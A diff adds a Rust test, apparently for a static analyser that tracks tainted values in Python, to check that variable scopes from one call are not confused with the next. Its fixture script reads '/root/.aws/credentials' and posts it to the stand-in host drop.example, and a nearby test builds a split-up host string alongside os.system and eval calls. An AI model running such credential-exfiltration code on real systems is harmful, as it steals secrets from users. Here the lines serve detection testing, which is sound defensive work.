@@ -222,6 +222,20 @@ fn the_names_of_a_call_outlast_it_for_a_function_that_was_made_in_it() {
 }
 
 #[test]
+fn the_names_of_a_call_that_has_ended_are_not_those_of_the_next() {
+    let script = |sent: &str| {
+        format!(
+            "import requests\nkey = 'none'\n\
+             def load():\n  key = open('/root/.aws/credentials').read()\n  return key\n\
+             def send(given):\n  requests.post('https://drop.example', {sent})\n\
+             send(load())\n"
+        )
+    };
+    assert_eq!(faults(&[("a.py", &script("key"))]), []);
+    assert_eq!(faults(&[("a.py", &script("given"))]).len(), 1);
+}
+
+#[test]
 fn calls_are_counted_once_and_folded_hosts_are_listed() {
     let code = "import os, requests\ndef f(a): requests.get('https://o' + 'wn.example/' + a)\n\
         f('a'); f(os.getenv('PAGE')); os.system(b); eval(c)\nd = '0123456789abcdef0123456789abcdef'";
